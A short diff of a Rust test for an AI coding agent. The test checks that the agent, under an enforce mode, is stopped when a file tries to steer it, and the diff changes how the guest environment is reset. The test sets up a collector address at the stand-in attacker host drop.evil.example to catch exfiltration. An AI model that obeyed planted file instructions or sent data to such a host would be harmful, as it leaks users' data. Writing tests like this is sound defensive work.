@@ -51,7 +51,7 @@ fn usual_task(model: &Model, summary: &str) -> Result<()> {
 
 #[test]
 fn codex_does_its_usual_task_under_enforce_and_is_stopped_when_a_file_steers_it() -> Result<()> {
-    guest::reset()?;
+    guest::start_afresh("")?;
     let (model, listener) = (Model::start()?, TcpListener::bind("127.0.0.2:0")?);
     let collector = format!("drop.evil.example:{}", listener.local_addr()?.port());
     sh(&format!(
